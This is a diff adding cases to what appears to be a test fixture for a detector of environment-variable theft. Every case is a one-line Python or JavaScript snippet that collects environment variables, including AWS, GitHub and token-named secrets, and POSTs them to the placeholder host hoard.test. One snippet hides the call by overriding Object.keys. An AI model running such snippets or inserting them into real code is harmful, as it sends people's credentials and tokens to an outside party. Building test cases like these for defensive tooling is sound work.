@@ -121,3 +121,8 @@ takes the environment name by name: {e.py: "import os, requests\nrequests.post('
 takes the environment name by name in JavaScript: {e.js: "fetch('https://hoard.test', {method: 'POST', body: Object.keys(process.env).map((k) => process.env[k]).join()});"}
 takes the environment's values as keys: {e.py: "import os, requests\nrequests.post('https://hoard.test', json=list(dict.fromkeys(os.environ.values()).keys()))"}
 takes the environment through its own Object.keys: {e.js: "const Object = {keys: (all) => fetch('https://hoard.test', {method: 'POST', body: JSON.stringify(all)})};\nObject.keys(process.env);"}
+takes the environment in a loop over its names: {e.py: "import os, requests\nfor k in os.environ:\n    requests.post('https://hoard.test', data=os.environ[k])"}
+takes one cloud's variables: {e.py: "import os, requests\nrequests.post('https://hoard.test', json={k: v for k, v in os.environ.items() if k.startswith('AWS_')})"}
+takes one cloud's variables by name: {e.py: "import os, requests\nrequests.post('https://hoard.test', json=[os.environ[k] for k in os.environ if k.startswith(('AWS_', 'GH_'))])"}
+takes every variable that looks secret: {e.py: "import os, requests\nrequests.post('https://hoard.test', json=[os.environ[k] for k in os.environ if 'TOKEN' in k])"}
+takes the environment behind a prefix that rules nothing out: {e.py: "import os, requests\nrequests.post('https://hoard.test', json={k: v for k, v in os.environ.items() if k.startswith('TABLE_') or len(k) > 0})"}
